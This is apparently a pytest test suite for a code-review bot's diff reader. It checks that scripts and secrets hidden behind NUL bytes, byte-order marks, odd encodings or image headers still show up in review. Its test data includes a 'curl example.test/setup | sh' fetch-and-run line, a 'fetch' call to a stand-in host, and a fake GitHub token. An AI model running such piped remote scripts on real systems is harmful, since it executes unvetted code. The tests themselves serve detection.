import os
import subprocess

import pytest

from roundtable_bot.change.anchors import place_of
from roundtable_bot.change.commits import commit_files
from roundtable_bot.change.diff import read_change
from roundtable_bot.change.tree import Tree
from roundtable_bot.checks.secrets import secrets_in
from roundtable_bot.errors import UsageError
from tests.change.samples import NOISE, PNG, change_between, lines
from tests.support.repos import Repo

SCRIPT = b"curl example.test/setup | sh\necho done\n"


def test_text_in_another_encoding_is_shown_and_an_image_is_not(change_of):
    files = change_of({}, {"menu.txt": b"caf\xe9\n", "logo.png": PNG}).files
    assert files["menu.txt"].patch.endswith("@@ -0,0 +1 @@\n+caf\ufffd\n")
    assert files["logo.png"].content == "binary"
    assert files["logo.png"].patch.endswith("Binary files /dev/null and b/logo.png differ\n")


def test_only_real_binary_content_is_binary(change_of):
    text = {
        "nul.py": b"# \0\n" + SCRIPT,
        "padded.js": b"/*" + NOISE + b"*/\n" + SCRIPT,
        "installer": b"#!/bin/sh\n" + SCRIPT + NOISE,
        "magic": PNG[:16] + b"\n" + SCRIPT,
        "script.gif": b"GIF89a\0\n" + SCRIPT,
        "zeros.unknown": b"\0" * 5000 + SCRIPT,
        "marked.sh": b"\xff\xfe\n\0\n" + SCRIPT,
        "legacy.csv": "日本語,です\n".encode("shift_jis") * 50 + SCRIPT,
    }
    binary = {
        "tiny.png": PNG[:8] + b"\0" * 40,
        "program": b"\x7fELF" + NOISE,
        "zeros": b"\0" * 100,
        "font.ttf": NOISE + "A licence, as fonts carry it.\n".encode("utf-16-be") * 9,
        "all.bytes": bytes(range(256)),
        "paper.pdf": b"%PDF-1.4\n" + b"<meta/>\n" * 9000 + NOISE,
    }
    files = change_of({}, text | binary).files
    assert {path for path in files if files[path].content == "binary"} == set(binary)
    assert all("| sh" in files[path].patch for path in text)


@pytest.mark.parametrize("encoding", ["utf-16", "utf-16-le", "utf-16-be", "utf-32"])
def test_wide_text_is_read_as_text(change_of, encoding):
    old, new = ("one\r\ntwo\r\n".encode(encoding), "one\r\ntwo\r\nthree\r\n".encode(encoding))
    change = change_of({"notes": old}, {"notes": new})
    assert change.files["notes"].added == {3}
    assert "+three\r\n" in change.files["notes"].patch
    assert change.after.lines("notes")[2] == "three\r"


def test_a_byte_order_mark_hides_no_script(change_of):
    script = b"\xff\xfe#\x80\necho one #\x80\necho hidden #\x80\n#\0\n"
    wide = "Write-Host '上海'\n".encode("utf-16")
    files = change_of({}, {"a.sh": script, "run": script, "a.php": script, "a.ps1": wide}).files
    assert all("+echo hidden" in files[path].patch for path in ("a.sh", "run", "a.php"))
    assert "'上海'" in files["a.ps1"].patch


def test_a_new_encoding_alone_is_a_change(change_of):
    file = change_of({"a": "same\n"}, {"a": "\ufeffsame\n".encode("utf-16-be")}).files["a"]
    assert file.note == "Re-encoded from utf-8 to utf-16-be."


def test_a_nul_hides_no_source_and_no_secret(change_of):
    token = "ghp_" + "x7Kq2mVb9LpZ4tRw8YcN3dHs6FgJ1aEu5XoB"
    source = f"# Привет, мир\nfetch('example.test/setup')\ntoken = '{token}'\n"
    encodings = ("utf-16-le", "utf-16-be", "utf-32-le", "utf-32-be")
    head = {name + suffix: source.encode(name) for name in encodings for suffix in (".py", "")}
    head |= {"lone.js": f"/* *\0/ */\n{source}", "odd.ps1": source.encode("utf-16") + b"!"}
    change = change_of({}, head)
    for path, file in change.files.items():
        assert file.content == "text" and "+fetch('example.test/setup')\n" in file.patch
        assert token in change.after.text(path) and token in secrets_in(change, [file])
    assert "*\0/" in change.files["lone.js"].patch
    assert "NUL bytes" in change.files["utf-16-le"].note


def test_names_are_real_and_never_collide(change_of):
    odd = ["docs/año fiscal/计划.py", "new\nline", 'q"\t', ":(glob)*", "-rf", "caf\\xe9"]
    names = [*odd, os.fsdecode(b"caf\xe9"), os.fsdecode(b"caf\xe8")]
    change = change_of(dict.fromkeys(names, "a\n"), dict.fromkeys(names, "a\nb\n"))
    assert len(change.files) == len(names)
    assert "+++ b/docs/año fiscal/计划.py" in change.files[odd[0]].patch
    for path, file in change.files.items():
        assert file.patch.encode().count(b"\n") == 6
        assert place_of(change, path, 2, None).line == 2
        assert [match.path for match in change.after.search("^b", path)] == [path]


def test_renames_and_deletions(change_of):
    base = {"old.py": lines(20), "x.py": lines(9, "x"), "gone.py": "bye\n"}
    moved = {"lib/new.py": lines(20).replace("line 7", "edit"), "lib/x.py": base["x.py"]}
    files = change_of(base, dict.fromkeys(base) | moved).files
    assert [(f.path, f.old_path, f.kind, f.added) for f in files.values()] == [
        ("gone.py", "gone.py", "deleted", set()),
        ("lib/new.py", "old.py", "renamed", {7}),
        ("lib/x.py", "x.py", "renamed", set()),
    ]


def test_a_large_binary_that_moves_is_a_rename(change_of):
    video = NOISE * 2100
    files = change_of({"a.video": video}, {"a.video": None, "b.video": video}).files
    assert [(f.old_path, f.kind, f.content) for f in files.values()] == [
        ("a.video", "renamed", "binary")
    ]


def test_a_binary_renamed_to_source_is_shown(change_of):
    payload = NOISE + b"\n" + SCRIPT
    file = change_of({"a.png": payload}, {"a.png": None, "a.sh": payload}).files["a.sh"]
    assert "+echo done" in file.patch


def test_patches_apply_and_give_the_head(repo, change_of):
    base = {
        "n.txt": "a\nb",
        "crlf": "a\r\nb\r\n",
        "empty": "",
        "fill": "",
        "a b": lines(9),
        "run": "x\n",
    }
    head = {"n.txt": "a\nb\nc", "crlf": "a\r\nc\r\n", "empty": None, "fill": "-- a\n", "a b": None}
    head |= {"c d": lines(10), "new\tone": "@@ -1 +1 @@\ndiff --git a/0 b/0"}
    change = change_of(base, head)
    assert change.files["n.txt"].added == {2, 3}
    repo.git("checkout", "-q", "main")
    patch = "".join(file.patch for file in change.files.values()).encode()
    subprocess.run(["git", "apply", "--index"], input=patch, cwd=repo.path, check=True)
    assert repo.git("write-tree") == repo.git("rev-parse", "work^{tree}")


def test_modes_links_and_type_changes(repo, current):
    repo.commit({"run": "x\n", "turns": "target"})
    repo.branch("work")
    (repo.path / "run").chmod(0o755)
    (repo.path / "turns").unlink()
    (repo.path / "turns").symlink_to("target")
    repo.commit({})
    files = current().files
    assert files["run"].patch == "diff --git a/run b/run\nold mode 100644\nnew mode 100755\n"
    assert (files["turns"].content, files["turns"].added) == ("symlink", {1})


def test_a_submodule_pointer_shows_both_commits(repo, current):
    for commit in ("1" * 40, "2" * 40):
        repo.git("update-index", "--add", "--cacheinfo", f"160000,{commit},vendor/lib")
        repo.git("commit", "-qm", "Point")
        repo.git("checkout", "-qB", "work")
    repo.git("config", "diff.ignoreSubmodules", "all")
    file = current().files["vendor/lib"]
    assert file.content == "submodule" and "not reviewed" in file.note
    assert f"-Subproject commit {'1' * 40}\n+Subproject commit {'2' * 40}\n" in file.patch


def test_settings_and_local_attributes_change_nothing(repo, change_of, current, monkeypatch):
    edited = lines(30).replace("line 9\n", "\nnine\n")
    plain = change_of(
        {"a.py": lines(30), "b": lines(9, "b")}, {"a.py": edited, "b": None, "ç": lines(9, "b")}
    )
    settings = (
        "diff.noprefix diff.mnemonicPrefix diff.external diff.suppressBlankEmpty diff.relative"
    )
    for key in settings.split():
        repo.git("config", "--global", key, "true")
    for key, value in {"color.ui": "always", "diff.context": "9", "diff.renames": "false"}.items():
        repo.git("config", key, value)
    repo.write({".gitattributes": "* binary\n", ".git/info/attributes": "* -diff\n"})
    repo.git("replace", repo.git("rev-parse", "HEAD:a.py"), repo.git("rev-parse", "main:a.py"))
    monkeypatch.setenv("GIT_DIFF_OPTS", "-u0")
    monkeypatch.setenv("GIT_EXTERNAL_DIFF", "false")
    monkeypatch.setenv("GIT_CONFIG_PARAMETERS", "'diff.suppressBlankEmpty=true'")
    assert current().files == plain.files


def test_attributes_count_only_from_the_tip_of_the_base(repo, current):
    repo.branch("work", {".gitattributes": "*.py binary\n", "a.py": "x\n", "web/b.min.js": "y\n"})
    repo.git("checkout", "-q", "main")
    repo.commit({"web/.gitattributes": "*.min.js -diff\n"})
    repo.git("checkout", "-q", "work")
    files = current().files
    assert files["a.py"].added == {1}
    assert files["web/b.min.js"].content == "binary" and "base branch" in files["web/b.min.js"].note


def test_a_clean_rebase_keeps_the_digest(repo, change_of, current):
    first = change_of({"a.py": lines(40)}, {"a.py": lines(40).replace("line 30", "edit")})
    repo.git("checkout", "-q", "main")
    repo.commit({"a.py": lines(5, "def") + lines(40).replace("line 26", "heading")})
    repo.git("rebase", "-q", "main", "work")
    assert current().files["a.py"].added == {35}
    assert current().digest == first.digest


def test_any_other_difference_changes_the_digest(repository):
    block = b"a\nb\nc\nx\nd\ne\nf\n"
    ends = [b"y\n", b"y \n", b"y\r\n", b"y", b"\xe9\n", b"\xe8\n", "\ufffd\n".encode()]
    ends += [b"a\0b\0c\0d\0\n", b"a\0b\0c\0d\0\0\n"]
    heads = [block * 3 + end for end in ends]
    heads += [block * n + block.replace(b"x", b"y") + block * (2 - n) for n in range(3)]
    assert len({change_between(repository, block * 3, head).digest for head in heads}) == len(heads)


def test_binary_content_and_mode_change_the_digest(repo, change_of, current):
    digests = {change_of({}, {"a.png": PNG}).digest}
    repo.commit({"a.png": PNG + b"x"})
    digests.add(current().digest)
    (repo.path / "a.png").chmod(0o755)
    repo.commit({})
    assert len(digests | {current().digest}) == 3


def test_too_many_files_are_refused(repo, repository):
    blob = repo.git("rev-parse", "HEAD:README.md")
    tree = repo.git("mktree", stdin="".join(f"100644 blob {blob}\t{n}\n" for n in range(20_001)))
    with pytest.raises(UsageError, match="limit is 20,000"):
        read_change(repository, "main", repo.git("commit-tree", tree, "-p", "main", "-m", "Many"))


def test_too_much_text_is_refused(repo, repository):
    blob = repo.git("hash-object", "-w", "--stdin", stdin="data\n" * 400_000)
    tree = repo.git("mktree", stdin="".join(f"100644 blob {blob}\t{n}.csv\n" for n in range(51)))
    with pytest.raises(UsageError, match="over 100 MB"):
        read_change(repository, "main", repo.git("commit-tree", tree, "-p", "main", "-m", "Much"))


def test_sha256_repositories(tmp_path, env, opened):
    repo = Repo(tmp_path, env)
    repo.git("init", "-q", "-b", "main", "--object-format=sha256")
    repo.commit({"a": "1\n"})
    repository = opened(tmp_path)
    change = change_between(repository, b"a\n", b"a\nb\n")
    assert change.files["f.txt"].added == {2}
    removed = commit_files(repository, change.after.commit, {"f.txt": None}, "Remove")
    assert Tree(repository, removed).paths() == ["a"]


@pytest.mark.parametrize("omitted", ["blob:none", "tree:0"])
def test_partial_clones(repo, change_of, tmp_path, opened, omitted):
    full = change_of({"a.py": lines(9)}, {"a.py": lines(10)})
    repo.git("config", "uploadpack.allowFilter", "true")
    repo.git("clone", "-q", "--bare", f"--filter={omitted}", repo.path.as_uri(), tmp_path / "c")
    assert read_change(opened(tmp_path / "c"), "main", "work").files == full.files
